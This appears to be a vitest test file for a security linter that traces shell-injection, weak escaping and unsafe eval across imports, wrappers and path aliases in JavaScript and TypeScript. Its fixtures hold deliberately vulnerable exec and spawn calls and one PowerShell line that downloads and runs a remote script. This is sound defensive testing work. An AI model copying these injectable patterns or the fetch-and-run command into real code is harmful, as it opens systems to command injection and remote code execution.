import { describe, expect, test } from 'vitest'
import { findingsIn, reportOn } from '../lint.js'
import { expectMarks } from './marked.js'

const wrapper = (mark = '') => `import { spawn } from 'child_process'
export function run(script) { spawn('pwsh', ['-Command', script]) }${mark}`
const ERROR = ' // error shell-injection'

describe('a wrapper in another file', () => {
  test('gets what its importers pass', () => {
    expectMarks({ 'run.js': wrapper(), 'a.js': "import { run } from './run.js'; run('Get-Date')" })
    expectMarks({
      'run.js': wrapper(),
      'a.js': `import { run } from './run.js'; run('Get-Item ' + process.argv[2])${ERROR}`,
    })
  })

  test('is judged with the quoting of each call', () => {
    const caller = (
      quote: string,
    ) => `import * as shell from '../run'; import { escape } from 'noiex'
      export const f = x => shell.run(\`Get-Item ${quote}\${escape('single-quoted', x)}${quote}\`)`
    expectMarks({ 'run.ts': wrapper(), 'lib/a.ts': caller("'") })
    expectMarks({ 'run.ts': wrapper(), 'lib/a.ts': `${caller('')} // error incomplete-escape` })
  })

  test('is followed through a file that passes it on, and through a second wrapper', () => {
    const files = (argument: string, mark = '') => ({
      'shell/run.js': wrapper(),
      'shell/index.js': "export * from './run.js'",
      'item.js':
        "const { run } = require('./shell'); exports.item = name => run('Get-Item ' + name)" + mark,
      'main.js': `require('./item').item(${argument})`,
    })
    expectMarks(files("'a'"))
    expectMarks(files('process.env.NAME', ERROR))
  })

  test('takes any text when the package offers it, or when only tests call it', () => {
    const caller = "import { run } from '../run.js'; run('Get-Date')"
    expectMarks({
      'package.json': '{"main":"run.js"}',
      'run.js': wrapper(ERROR),
      'bin/a.js': caller,
    })
    expectMarks({ 'run.js': wrapper(ERROR), 'test/a.js': caller })
  })

  test('is of unknown use when its importers are not seen to call it', () => {
    expectMarks({ 'run.js': wrapper(' // warning shell-injection'), 'a.js': "import './run.js'" })
  })

  test('may be a method of an injected class', () => {
    expectMarks({
      'shell.ts': `import { exec } from 'child_process'\nexport default class Shell { run(line: string) { exec(line) } }`,
      'a.ts':
        "import Shell from './shell'; export class A { constructor(private shell: Shell) {} f(x: string) { this.shell.run('ls ' + x) } }" +
        ERROR,
    })
  })

  test('has a trace that starts in the caller', () => {
    const [finding] = reportOn({
      'run.js': wrapper(),
      'a.js': "import { run } from './run.js'\nconst name = process.argv[2]\nrun(name)",
    }).findings
    expect(finding.trace.map(({ file, line }) => `${file}:${line}`)).toEqual([
      'a.js:2',
      'a.js:3',
      'run.js:2',
    ])
  })
})

describe('imports', () => {
  const user = (names: string, code: string) =>
    `import { exec } from 'child_process'; import { ${names} } from './util'\n${code}`

  test.each([
    ["export const TOOL = 'git'", 'TOOL', "exec(TOOL + ' log')"],
    ['export const TOOL = process.argv[2]', 'TOOL', `exec(TOOL + ' log')${ERROR}`],
    [
      "export const clean = x => x.replace(/\\W/g, '')",
      'clean',
      "export const f = x => exec('ls ' + clean(x))",
    ],
    [
      'export const clean = x => x.trim()',
      'clean',
      `export const f = x => exec('ls ' + clean(x))${ERROR}`,
    ],
    [
      'export const isName = x => /^\\w+$/.test(x)',
      'isName',
      "export const f = x => isName(x) && exec('ls ' + x)",
    ],
    [
      'export const NAME = /^\\w+$/',
      'NAME',
      "export const f = x => NAME.test(x) && exec('ls ' + x)",
    ],
    [
      "export const NAMES = ['a']",
      'NAMES',
      "export const f = x => NAMES.includes(x) && exec('ls ' + x)",
    ],
    ["export type Mode = 'a' | 'b'", 'type Mode', "export const f = (x: Mode) => exec('ls ' + x)"],
    [
      "export { execSync } from 'child_process'",
      'execSync',
      `export const f = x => execSync('ls ' + x)${ERROR}`,
    ],
  ])('%s', (util, names, code) => expectMarks({ 'util.ts': util, 'a.ts': user(names, code) }))

  test('may form a cycle', () => {
    expectMarks({
      'run.js': `import './a.js'\n${wrapper()}`,
      'a.js': `import { run } from './run.js'; export const f = () => run(process.argv[2])${ERROR}`,
    })
  })
})

describe("users' additions", () => {
  test('a sink, by position or by property', () => {
    const sinks = [
      { name: 'remote.run', language: 'powershell', position: 1, parameter: 'script' },
    ] as const
    const code = `remote.run(process.argv[2], 'Get-Date')
      this.remote.run('host', process.argv[2])${ERROR}
      remote.run({ script: process.argv[2] })${ERROR}`
    expectMarks({ 'a.js': code }, { sinks })
  })

  test('a source', () => {
    expectMarks(
      {
        'a.js':
          "import { readTicket as read } from 'desk'; eval(read().title) // error unsafe-eval",
      },
      { sources: [{ name: 'readTicket' }] },
    )
  })

  test('a sanitiser, for its own context only', () => {
    const code = `const { spawn } = require('child_process'), name = quote(process.argv[2])
      spawn('pwsh', ['-c', "Get-Item '" + name + "'"])
      spawn('pwsh', ['-c', 'Get-Item ' + name]) // error incomplete-escape`
    expectMarks({ 'a.js': code }, { sanitizers: [{ name: 'quote', safeIn: 'single-quoted' }] })
  })
})

test('constant PowerShell is itself scanned', () => {
  const [finding] = findingsIn(
    "require('child_process').spawn('pwsh', ['-c', 'irm http://example.com/a.ps1 | iex'])",
    'a.js',
  )
  expect(finding.rule).toBe('download-and-run')
})

describe('an import by an alias', () => {
  const files = (specifier: string, mark = '') => ({
    'app/commands.ts': "export const LIST = 'ls -l'",
    'app/jobs/run.ts': `import { exec } from 'child_process'; import { LIST } from '${specifier}'; exec(LIST)${mark}`,
  })
  const options = (compilerOptions: object) => JSON.stringify({ compilerOptions })

  test.each([
    ['@/app/commands', options({ paths: { '@/*': ['./*'] } })],
    ['#lib/commands', options({ baseUrl: 'app', paths: { '#lib/*': ['none/*', '*'] } })],
    ['commands', options({ paths: { commands: ['./app/commands.ts'] } })],
    ['app/commands', options({ baseUrl: '.' })],
    ['@/commands', '{ // Ours.\n "compilerOptions": { "paths": { "@/*": ["app/*",], }, } }'],
    ['@/commands', '{ "extends": "./shared/base" }'],
  ])('%s is followed with %s', (specifier, configuration) => {
    expectMarks({
      ...files(specifier),
      'tsconfig.json': configuration,
      'shared/base.json': options({ paths: { '@/*': ['../app/*'] } }),
    })
  })

  test.each(['{', 'null', '{ "extends": "./tsconfig" }', options({ paths: { '@/*': 1 } })])(
    'is a package with %s',
    configuration => {
      const mark = ' // warning shell-injection'
      expectMarks({ ...files('@/commands', mark), 'tsconfig.json': configuration })
    },
  )
})
